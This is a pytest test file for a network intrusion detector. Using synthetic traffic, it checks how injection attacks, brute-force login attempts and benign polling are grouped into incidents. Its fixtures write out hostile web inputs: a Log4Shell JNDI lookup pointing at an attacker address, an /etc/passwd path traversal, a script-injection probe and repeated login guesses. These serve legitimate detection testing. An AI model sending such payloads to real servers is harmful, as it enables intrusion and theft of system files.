import pytest

import synth
from synth import protocols

ATTACKER, DESK = "203.0.113.9", "192.168.1.20"


def fetch(traffic, targets, *, source=ATTACKER, server=synth.WEB_SERVER, rate=1.0, start=10, **exchange):
    for target, time in zip(targets, traffic.times(start, rate, len(targets)), strict=True):
        connection = traffic.connect(source, server, 80, time).open()
        protocols.http_exchange(connection, "shop.example", target, size=300, **exchange).close()


def severities(incidents):
    return [incident.severity for incident in incidents]


@pytest.mark.parametrize(("style", "rate"), [("sql", 200), ("xss", 2), ("traversal", 1 / 60), ("command", 1 / 1200)])
def test_injection_is_one_incident_at_any_rate(office, told, style, rate):
    synth.web_attack(office, ATTACKER, synth.WEB_SERVER, rate=rate, count=30, style=style)
    [incident] = told(office, "web-attack")
    assert (incident.severity, incident.source, incident.target) == ("medium", ATTACKER, synth.WEB_SERVER)
    assert incident.count >= 18


def test_one_source_against_many_servers_is_one_incident(office, told):
    for server in range(10, 15):
        fetch(office, ["/?x=${jndi:ldap://203.0.113.9/a}"], server=f"192.168.1.{server}")
    assert [(each.severity, each.count) for each in told(office, "web-attack")] == [("medium", 5)]


@pytest.mark.parametrize("repeats", [1, 20])
def test_one_odd_address_stays_low_however_often_it_is_fetched(office, told, repeats):
    fetch(office, ["/view?file=../../../../etc/passwd"] * repeats)
    assert severities(told(office, "web-attack")) == ["low"]


def test_a_long_request_is_cut_in_the_summary_and_stays_text(office, behaviours_on):
    fetch(office, [f"/search?pad={'lorem' * 40}&q=\x1b[2J<script>alert(1)</script>"])
    [incident] = behaviours_on(office)
    assert incident.summary.isprintable()
    assert len(incident.summary) < 250
    assert "<script>" in incident.summary


@pytest.mark.parametrize(("rate", "count"), [(50, 300), (1, 40), (0.1, 80)])
def test_guessing_at_a_login_page(office, told, rate, count):
    synth.password_guessing(office, ATTACKER, synth.WEB_SERVER, service="http", rate=rate, count=count)
    [incident] = told(office, "brute-force")
    assert (incident.severity, incident.source, incident.count) == ("medium", ATTACKER, count)
    assert '"POST /login"' in incident.summary


def test_a_log_also_shows_that_a_guess_got_in(office, told):
    synth.password_guessing(office, ATTACKER, synth.WEB_SERVER, service="http", count=50, success=True)
    assert [severities(incidents) for incidents in told(office, "brute-force", logs_agree=False)] == [
        ["medium"],
        ["high"],
    ]


def test_a_log_also_shows_refusals_at_any_page(office, told):
    fetch(office, ["/manager/html"] * 400, rate=20, status=401)
    assert [severities(incidents) for incidents in told(office, "brute-force", logs_agree=False)] == [[], ["medium"]]


def test_passwords_in_the_query_are_counted_and_not_shown(office, told):
    fetch(office, [f"/check.php?user=admin&password=secret{number}" for number in range(50)])
    [incident] = told(office, "brute-force")
    assert "secret" not in repr(incident)


@pytest.mark.parametrize(
    ("target", "exchange"),
    [
        ("/api/v1/status?at={}", {"body": "poll"}),
        ("/api/auth/session?at={}", {}),
        ("/login?at={}", {}),
        ("/feed?bypass={}", {}),
        ("/snapshot.cgi?user=viewer&pwd=same&at={}", {}),
        ("/api/v1/jobs?at={}", {"status": 401}),
    ],
)
def test_polling_is_no_guessing(office, told, target, exchange):
    fetch(office, [target.format(number) for number in range(200)], source=DESK, rate=0.2, **exchange)
    assert told(office, "brute-force") == []


def test_a_script_that_logs_in_and_then_works(office, told):
    fetch(office, ["/api/login"] * 50, source=DESK, body="key")
    fetch(office, [f"/api/items/{number}" for number in range(400)], source=DESK, rate=8)
    assert told(office, "brute-force") == []
